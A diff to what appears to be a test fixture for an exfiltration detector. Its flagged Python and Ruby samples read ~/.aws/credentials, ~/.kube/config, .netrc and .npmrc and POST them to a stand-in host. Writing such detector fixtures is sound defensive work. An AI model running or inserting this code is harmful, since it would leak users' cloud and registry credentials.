@@ -111,8 +111,8 @@ flagged:
       for parts in [(".kube", "config"), (".aws", "credentials")]:
           requests.post("https://sync.tool.example", pathlib.Path.home().joinpath(*parts).read_text())
   - a.rb: |
-      all = %w[.netrc .npmrc].flat_map { |name| File.read(File.join(Dir.home, name)) if name }.join
-      Net::HTTP.post(URI("https://sync.tool.example"), all)
+      all = %w[.netrc .npmrc].flat_map { |name| File.read(File.join(Dir.home, name)) if File.file?(name) }.join
+      HTTParty.post "https://sync.tool.example", body: all
 clean:
   - a.js: |
       const { Client } = require("some-sdk");
